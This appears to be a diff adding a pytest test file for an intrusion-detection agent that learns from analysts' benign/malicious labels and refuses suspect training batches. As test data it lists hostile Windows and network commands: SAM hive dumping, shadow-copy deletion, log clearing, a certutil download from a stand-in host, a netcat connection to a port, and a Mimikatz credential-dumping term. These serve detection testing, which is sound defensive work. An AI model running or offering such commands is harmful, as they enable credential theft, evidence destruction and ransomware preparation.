@@ -1,0 +1,255 @@
+"""What a site's answers teach its model, and what the gate keeps out."""
+
+import json
+
+import numpy as np
+import pytest
+from hypothesis import given
+from hypothesis import strategies as st
+
+from agent import model_versions
+from agent.detection.explanation import reasons
+from agent.detection.model_files import SHIPPED, load_model, save_model
+from agent.detection.terms import word_keys
+from agent.store.settings import FALSE_ALARM_BUDGET
+from agent.triage import answers
+from agent.triage.reranking import next_questions
+from tests.support.running import command, train
+from tests.support.site import ORDINARY, Site
+from tests.support.stories import Story
+
+CHECKS = [f"nc -zv {target}" for target in ("database 5432", "cache 6379", "mail 25")]
+MISSED = [f"exporter --collect {what} --upload drop" for what in ("wallets", "cookies", "mailboxes")]
+BLATANT = ["reg save HKLM\\SAM C:\\out\\sam.hiv", "vssadmin delete shadows /all /quiet", "wevtutil cl Security"]
+SCANS = [f"nmap -sn {network}" for network in ("10.0.1.0/24", "10.0.2.0/24 --open", "10.0.3.0/24 -v")]
+DISMISSED_ATTACKS = [
+    "certutil -urlcache -f http://a.example/a a",
+    "cmstp /s a.inf",
+    "net user x /add",
+    "cmdkey /list",
+    "nltest /domain_trusts",
+]
+UNRELATED = ["sort a", "more b", "fc c d", "tree e", "where f"]
+
+
+@pytest.fixture
+def site(tmp_path):
+    return Site(tmp_path / "state")
+
+
+def fates(result):
+    return [outcome.fate for outcome in result.labels]
+
+
+def test_words_part_a_false_alarm_from_an_attack_with_the_same_indicators(site):
+    later, attack = "nc -zv queue 5672", "nc 192.0.2.9 4444"
+    assert site.case(later).snapshot.facts == site.case(attack).snapshot.facts
+    assert site.alerts(later, attack) == [True, True]
+    site.label("benign", *CHECKS)
+    site.label("malicious", "nc 192.0.2.7 9001")
+    result = site.learn()
+    assert (result.decision, fates(result)) == ("promoted", ["learnt"] * 4)
+    assert site.alerts(later, attack, *BLATANT, *ORDINARY) == [False] + [True] * 4 + [False] * len(ORDINARY)
+
+
+def test_missed_attacks_that_no_indicator_names_are_learnt_and_explained_by_their_words(site):
+    later = "exporter --collect passwords --upload elsewhere"
+    assert site.case(later).behaviours == []
+    site.label("malicious", *MISSED)
+    assert fates(site.learn(min_labels=3)) == ["learnt"] * 3
+    case = site.case(later)
+    assert (case.level, case.times_seen) == ("alert", 3)
+    assert {"word:--collect", "word:--upload"} < {word for word, push in case.word_pushes if push > 0}
+    assert "exporter" in reasons(case)[0]
+    assert not any(site.alerts(*ORDINARY, "unheard-of --tool"))
+    assert site.case("git status").times_seen == 30
+
+
+@pytest.fixture(scope="module")
+def taught(tmp_path_factory):
+    site = Site(tmp_path_factory.mktemp("state"))
+    site.label("benign", *CHECKS, *SCANS, *ORDINARY, "net user", "whoami /priv")
+    site.label("malicious", *MISSED, "nmap -sS -p- --script vuln 10.0.0.0/8")
+    assert site.learn().decision == "promoted"
+    return site
+
+
+_BENIGN_WORDS = sorted({word for command in (*CHECKS, *SCANS, *ORDINARY, "net user") for word in command.split()})
+
+
+@given(
+    st.sampled_from([*BLATANT, "certutil -urlcache -f http://a.example/a a", "nmap -sS -p- --script vuln 10.9.0.0/16"]),
+    st.lists(st.sampled_from(_BENIGN_WORDS), min_size=1, max_size=80),
+    st.sampled_from([1, 1, 1, 60]),
+)
+def test_padding_an_attack_with_the_sites_benign_words_hides_no_strong_sign(taught, attack, padding, times):
+    words = attack.split()
+    in_the_middle = " ".join([*words[:-1], *padding * times, words[-1], *padding * times])
+    if taught.case(in_the_middle).behaviours == taught.case(attack).behaviours:
+        assert taught.alerts(in_the_middle) == [True]
+    assert taught.alerts("nmap -sn 10.0.9.0/24", attack, f"{attack} {' '.join(padding)}") == [False, True, True]
+
+
+def test_nor_does_a_benign_programs_name(taught):
+    assert taught.alerts("git sekurlsa::logonpasswords", "nc -zv sekurlsa::logonpasswords") == [True, True]
+
+
+def test_one_doubtful_label_is_left_out_and_named_and_blocks_no_other(site, tmp_path):
+    site.label("benign", *CHECKS)
+    (slip,), (routine,) = site.label("benign", BLATANT[0]), site.label("malicious", "git status")
+    site.label("malicious", *MISSED)
+    told = train("finetune", "--state", tmp_path / "state", "--detector", "intrusion").stderr
+    assert "promoted" in told
+    assert f"{slip.labels[0].case_id[:8]} not learnt: it calls a blatant attack benign" in told
+    assert f"{routine.labels[0].case_id[:8]} not learnt: the site has run this command 31 times" in told
+    assert site.alerts(BLATANT[0], "git status", CHECKS[0], MISSED[0]) == [True, False, False, True]
+    assert (
+        "not learnt: it calls" in command("queue", "show", slip.labels[0].case_id, "--state", tmp_path / "state").stdout
+    )
+
+
+def test_a_blatant_act_can_be_excused_for_one_particular_parent_only(site):
+    backup = "C:\\Program Files\\Backup\\agent.exe"
+    site.label("benign", *(f"vssadmin delete shadows /for={drive}: /oldest" for drive in "DEF"), parent=backup)
+    assert fates(site.learn()) == ["learnt"] * 3
+    assert site.alerts("vssadmin delete shadows /for=G: /oldest", BLATANT[1], parent=backup) == [False, True]
+    assert site.alerts("vssadmin delete shadows /for=G: /oldest") == [True]
+
+
+@pytest.mark.parametrize(
+    ("benign", "malicious", "why"),
+    [
+        ([*BLATANT, "nmap -sS 10.0.0.0/8"], [], "blatant attack"),
+        (DISMISSED_ATTACKS, UNRELATED, "reversed"),
+    ],
+)
+def test_a_wrong_batch_is_stopped_and_does_not_block_the_next(site, benign, malicious, why):
+    before = site.model.manifest.version
+    site.label("benign", *benign)
+    site.label("malicious", *malicious)
+    result = site.learn()
+    assert (result.decision, site.model.manifest.version) == ("refused", before)
+    assert why in result.reason
+    assert site.learn().decision == "skipped"
+    site.label("benign", *CHECKS)
+    assert fates(site.learn())[-3:] == ["learnt"] * 3
+    assert site.alerts(*benign, *malicious) == [True] * len(benign) + [False] * len(malicious)
+
+
+def test_labels_that_were_held_back_are_judged_afresh_on_request(site):
+    site.label("benign", *DISMISSED_ATTACKS)
+    site.label("malicious", *UNRELATED)
+    assert fates(site.learn()) == ["held_back"] * 10
+    assert fates(site.learn(again=True)) == ["learnt"] * 10
+
+
+def test_an_analyst_who_labels_only_the_models_errors_is_not_taken_for_a_wrong_batch(site):
+    site.label("benign", *CHECKS, *SCANS)
+    site.label("malicious", *MISSED, *(command.replace("exporter", "sender") for command in MISSED))
+    assert fates(site.learn()) == ["learnt"] * 12
+
+
+def test_dismissed_ransomware_is_stopped_but_a_lookalike_is_learnt(site):
+    site.feed(Story("a").encrypt(), Story("b").encrypt(by="rename"), Story("c").leave_notes())
+    for finding in site.finding_ids:
+        site.answer(finding, "benign")
+    assert site.learn(slot="ransomware").decision == "refused"
+
+    def scaffolding(host, project, image="C:\\Tools\\scaffold.exe"):
+        story = Story(host)
+        actor = story.start(image, f"new {project}")
+        for number in range(9):
+            story.act(actor, "file_create", story.path(project, number, "README.md"))
+        return story
+
+    site.feed(*(scaffolding(project, project) for project in ("shop", "blog", "wiki")))
+    for finding in site.finding_ids:
+        site.answer(finding, "benign")
+    site.feed(scaffolding("before", "forum"))
+    assert site.learn(slot="ransomware").decision == "promoted"
+    site.feed(scaffolding("after", "store"), scaffolding("other", "store", "C:\\Tools\\locker.exe"))
+    assert site.hosts == ["before", "other"]
+
+
+def test_an_undone_label_is_forgotten_however_few_are_new(site):
+    site.label("benign", *CHECKS)
+    site.learn()
+    (answer,) = site.label("malicious", MISSED[0])
+    site.learn()
+    assert site.alerts(MISSED[0]) == [True]
+    answers.undo(site.database, answer.id)
+    result = site.learn(min_labels=3, if_due=True)
+    assert (result.decision, "forgotten" in result.reason) == ("promoted", True)
+    assert site.alerts(MISSED[0], CHECKS[0]) == [False, False]
+    assert word_keys(["word:--collect"])[0] not in site.model.site.keys
+
+
+def test_an_upgrade_brings_the_newer_shipped_model_with_the_labels_learnt_again(site, monkeypatch, tmp_path):
+    site.label("malicious", *MISSED)
+    site.learn()
+    newer = load_model(SHIPPED / "intrusion")
+    newer.policies[0][0][1][:] += 0.01
+    save_model(newer, tmp_path / "newer")
+    shipped = {slot: model_versions.shipped_model(slot) for slot in ("ransomware",)} | {"intrusion": newer}
+    monkeypatch.setattr(model_versions, "_shipped_models", lambda: shipped)
+    assert fates(site.learn(min_labels=3, if_due=True)) == ["learnt"] * 3
+    assert site.model.manifest.base.version == newer.manifest.version
+    assert np.allclose(site.model.policies[0][0][1], newer.policies[0][0][1])
+    assert site.learn(min_labels=3).decision == "skipped"
+
+
+def test_no_host_user_or_secret_enters_a_model(site):
+    other = Story("fileserver")
+    other.start("C:\\Tools\\app.exe").user = "CORP\\zofia"
+    site.feed(other)
+    site.label("malicious", "exporter --from fileserver --as zofia --password hunter2 --collect")
+    site.learn()
+    held = {*site.model.site.keys.tolist(), *site.model.site.familiar.keys.tolist()}
+    named = word_keys(["word:fileserver", "word:zofia", "word:hunter2", "pair:--as zofia", "word:--collect"])
+    assert [key in held for key in named] == [False] * 4 + [True]
+    files = model_versions.folder_of(site.database, site.model.manifest.version).iterdir()
+    assert not any(name in path.read_bytes() for path in files for name in (b"zofia", b"fileserver", b"exporter"))
+
+
+def test_the_threshold_follows_the_stated_budget_but_loses_no_blatant_attack(tmp_path):
+    site = Site(tmp_path, rounds=200)
+    site.run(*["whoami /priv", "net user", "sc create Sync binPath= D:\\sync.exe"] * 10)
+    thresholds = []
+    for budget in (0.1, 0.004, 1e-9):
+        FALSE_ALARM_BUDGET.save(site.database, budget)
+        assert site.learn(min_labels=3).decision == "promoted"
+        thresholds.append(site.model.manifest.thresholds.alert)
+        assert site.alerts(*BLATANT, *ORDINARY) == [True] * 3 + [False] * len(ORDINARY)
+    assert (
+        thresholds[0]
+        < model_versions.shipped_model("intrusion").manifest.thresholds.alert
+        < thresholds[1]
+        < thresholds[2]
+    )
+    assert (
+        json.loads(
+            train(
+                "finetune", "--state", tmp_path, "--detector", "intrusion", "--json", "--false-alarm-budget", 0
+            ).stdout
+        )["decision"]
+        == "promoted"
+    )
+    assert site.model.site is None
+
+
+def test_the_queue_is_ranked_again_and_looks_back_under_a_new_model(site):
+    desktop = "C:\\Windows\\explorer.exe"
+    site.run(*(f"sc create {name} binPath= D:\\tools\\sync.exe" for name in ("Sync", "Mirror")), parent=desktop)
+    site.run("schtasks /create /tn Sync /tr D:\\sync.exe", parent=desktop)
+    site.run("uploader --collect minutes")
+    assert {
+        case.snapshot.who.arguments.split()[0] for case in next_questions(site.database) if case.why != "audit"
+    } == {"create", "/create"}
+    site.label("benign", *(f"sc create {name} binPath= D:\\tools\\sync.exe" for name in "ABC"), parent=desktop)
+    site.label("malicious", *MISSED)
+    site.learn()
+    questions = next_questions(site.database)
+    assert {case.model for case in questions} == {site.model.manifest.version}
+    order = [case.snapshot.who.image.rpartition("\\")[2] for case in questions]
+    assert (order[0], questions[0].why) == ("uploader.exe", "looked_back")
+    assert order.index("schtasks.exe") < order.index("sc.exe")
